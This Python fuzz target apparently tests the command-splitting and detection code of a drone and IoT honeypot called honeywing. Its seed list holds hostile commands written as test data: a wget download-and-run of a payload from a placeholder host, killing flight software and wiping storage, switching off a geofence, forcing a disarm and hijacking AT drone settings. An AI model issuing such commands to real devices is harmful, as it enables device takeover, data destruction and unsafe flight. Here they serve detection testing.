"""Splitting a command into steps, and all that reads a step: severity, names, techniques and matching."""

from honeywing.detection.matching import Knowledge
from honeywing.detection.names import name_of
from honeywing.detection.severity import highest_severity
from honeywing.detection.signatures import make_signature
from honeywing.detection.steps import MAX_STEP_CHARS, VisitSteps, first_form, split_steps
from honeywing.detection.techniques import techniques_of
from honeywing.visits.record import Command

PROTOCOLS = ("telnet", "mavlink", "tello", "at")
MAX_LENGTH = 1024
SEEDS = [
    b"\0cd /tmp || cd /run; wget http://192.0.2.1/a -O b; chmod 777 b; ./b $(uname -m) >> .x 2>&1",
    b"\0sudo sh -c 'kill -9 `pidof program.elf`; systemctl stop px4; cp a /update/b.plf; rm -r /fs/microsd'",
    b"\1COMMAND_LONG MAV_CMD_DO_SET_MODE 1 6 0 0 0 0 0 mode=RTL",
    b"\1PARAM_SET FENCE_ENABLE 0",
    b"\1SERIAL_CONTROL 10 commander disarm -f",
    b"\1SERIAL_CONTROL 10 ls; PARAM_SET a < b; AT*REF=1,290717952",
    b"\1flight: set RC3_MIN",
    b"\2go 10 20 30 40",
    b'\3AT*CONFIG=1,"network:ssid_single_player","mine"',
    b"\3AT*REF=1,290717952",
]


def target(data: bytes) -> None:
    protocol, text = PROTOCOLS[data[0] % len(PROTOCOLS) if data else 0], data[1:].decode(errors="replace")
    steps = split_steps(text, protocol)
    for step in steps:
        assert step.isprintable(), step
        assert 0 < len(step) <= MAX_STEP_CHARS, step
        assert split_steps(step, "ssh") == (step,), f"{step!r} is another step when it is sent back"
    assert highest_severity(steps) <= highest_severity(steps, armed=True)
    assert name_of(steps)
    techniques_of(steps)
    knowledge = Knowledge()
    knowledge.add(make_signature(protocol, first_form(text, protocol)))
    knowledge.match(VisitSteps(protocol, [Command(0, text)]))
